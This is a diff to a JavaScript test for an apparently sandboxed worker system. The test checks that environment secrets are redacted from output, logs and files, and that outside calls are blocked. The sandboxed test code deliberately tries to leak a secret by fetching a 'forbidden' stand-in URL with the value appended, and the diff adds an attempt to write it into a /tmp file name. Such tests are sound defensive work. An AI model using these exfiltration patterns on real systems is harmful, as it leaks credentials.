@@ -38,6 +38,8 @@ fleetTest("secrets come from the worker's environment, and no value reaches Redi
         fs.writeFileSync(encodeURIComponent(value), '');
         fs.writeFileSync('content', value);
         fs.writeFileSync('ok', '');
+        fs.writeFileSync('/tmp/' + value, '');
+        console.log('/tmp');
         await fetch('${forbidden.url}/' + value).catch(() => {});
         return [value, (await ctx.call('echo', { value })).data];
       }`,
@@ -66,8 +68,9 @@ fleetTest("secrets come from the worker's environment, and no value reaches Redi
   assert.equal(site.seen[0].headers.authorization, HIDDEN);
   const mark = '[secret EXPOSED]';
   const { data, meta, error: leak } = await fleet.exec('tell', { input: PRIVATE });
-  assert.deepEqual([data, meta.logs.stdout], [[mark, { value: mark }], `${mark}\n`]);
+  assert.deepEqual([data, meta.logs.stdout], [[mark, { value: mark }], `${mark}\n/tmp\n`]);
   assert.deepEqual([leak.code, meta.files.map(({ path }) => path)], ['PERMISSION_DENIED', ['ok']]);
+  assert.ok(meta.warnings.join().includes(`wrote "/tmp/${mark}"`), meta.warnings.join());
   assert.match(meta.warnings.join(), /taken out of the input of a nested call/);
   const { error } = await fleet.exec('fail');
   assert.deepEqual([error.message, error.skillCode], [mark, mark]);
